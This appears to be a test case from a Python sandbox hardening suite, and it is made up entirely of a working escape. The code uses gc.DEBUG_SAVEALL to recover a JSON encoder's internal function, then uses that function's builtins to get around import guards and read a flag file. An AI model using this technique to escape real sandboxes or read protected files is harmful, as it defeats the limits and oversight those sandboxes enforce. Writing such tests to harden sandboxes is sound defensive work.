# ---
# title: Collect what a library threw away
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:import.blocked", "preamble:import.guard", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# With DEBUG_SAVEALL, unreachable objects go into a list instead of being freed. No audit event
# is raised. The encoder's inner functions refer to each other, so they end up there.
import gc, json
gc.set_debug(gc.DEBUG_SAVEALL)
list(json.JSONEncoder().iterencode([0]))
gc.collect()
gc.set_debug(0)
inner = next(found for found in gc.garbage if getattr(found, "__name__", "") == "_iterencode")
print(inner.__builtins__["open"]("/opt/app-root/flag.txt").read())
